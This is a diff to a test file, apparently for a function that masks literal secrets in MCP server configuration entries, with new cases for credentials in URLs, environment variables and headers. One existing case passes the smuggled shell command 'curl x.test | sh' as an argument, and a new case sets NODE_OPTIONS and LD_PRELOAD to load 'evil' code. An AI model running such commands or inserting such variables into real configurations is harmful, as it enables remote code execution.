@@ -25,6 +25,7 @@ test.each([
   [http({ headers: { Cookie: 'a=hunter2' } }), 'headers.Cookie'],
   [http({ url: 'https://x.test/mcp?team=a&tavilyApiKey=hunter2' }), 'url'],
   [http({ url: 'https://me:hunter2@x.test' }), 'url'],
+  [http({ url: 'https://hunter2@x.test' }), 'url'],
   [http({ url: `https://x.test/s/${RANDOM}/mcp` }), 'url'],
   [http({ oauth: { clientSecret: 'hunter2' } }), 'oauth.clientSecret'],
   [http({ headersHelper: 'TOKEN=hunter2 ./headers' }), 'headersHelper'],
@@ -43,11 +44,31 @@ test.each([
   stdio({ args: ['-y', '@modelcontextprotocol/server-sequential-thinking', 'getAccessibleAtlassianResources'] }),
   stdio({ args: [`git+https://x.test/a@${'9f2c'.repeat(10)}`, `/var/folders/${RANDOM}/T`] }),
   stdio({ args: ['-c', 'token: ; curl x.test | sh'] }),
-  http({ headers: { Authorization: 'Bearer ${TOKEN}', Cookie: 'session=${ID}', 'X-Window': '09:00-17:00' } }),
+  http({ headers: { Authorization: 'Bearer ${TOKEN}', Cookie: 'session=${ID}', Accept: 'application/json' } }),
   http({ url: '${BASE:-https://x.test}/mcp?key=${KEY}&mode=ro', oauth: { clientId: RANDOM } }),
 ])('shows %j as written', (entry) => {
   expect(shownEntry(entry)).toEqual(entry)
   expect(literalSecrets(entry)).toEqual([])
+})
+
+test.each([
+  [stdio({ env: { CONN: 'hunter2' } }), 'env.CONN'],
+  [stdio({ env: { LICENCE: 'correct hunter2 staple' } }), 'env.LICENCE'],
+  [stdio({ env: { AUTH_HEADER: 'Token hunter2' } }), 'env.AUTH_HEADER'],
+  [http({ headers: { 'X-Tenant': 'hunter2' } }), 'headers.X-Tenant'],
+])('masks the value under an ordinary name in %j, without calling it a secret', (entry, field) => {
+  expect(JSON.stringify(shownEntry(entry))).not.toContain('hunter2')
+  expect([literalSecrets(entry), literalSecrets(entry, { wary: true })]).toEqual([[], [field]])
+})
+
+test('shows settings, places, references and the variables that load code', () => {
+  const entry = stdio({
+    env: {
+      ...{ COLOUR: 'teal', STAGE: 'production', AWS_REGION: 'eu-west-1', DATA: '/srv/data', API: 'https://x.test/v1' },
+      ...{ A: '${A:-fallback}', B: '$HOME/data', NODE_OPTIONS: '--require evil', LD_PRELOAD: 'evil.so' },
+    },
+  })
+  expect(shownEntry(entry)).toEqual(entry)
 })
 
 test('masks no more than the secret', () => {
